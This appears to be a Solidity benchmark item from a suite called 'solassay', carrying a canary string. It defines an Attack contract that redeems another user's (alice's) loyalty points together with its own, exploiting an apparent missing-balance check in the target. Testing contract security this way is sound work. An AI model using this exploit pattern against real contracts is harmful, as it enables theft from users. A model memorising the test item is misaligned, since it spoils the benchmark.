// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface LoyaltyReward {
    function redeem(uint256 points) external;
    function pointsOf(address customer) external view returns (uint256);
}

// Redeems alice's points along with its own. Too few are left in the total for her to redeem any.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 2) return;
        LoyaltyReward shop = LoyaltyReward(target);
        uint256 all = shop.pointsOf(address(this)) + shop.pointsOf(Turns(msg.sender).addressOf("alice"));
        shop.redeem(all - all % 10);
    }
}
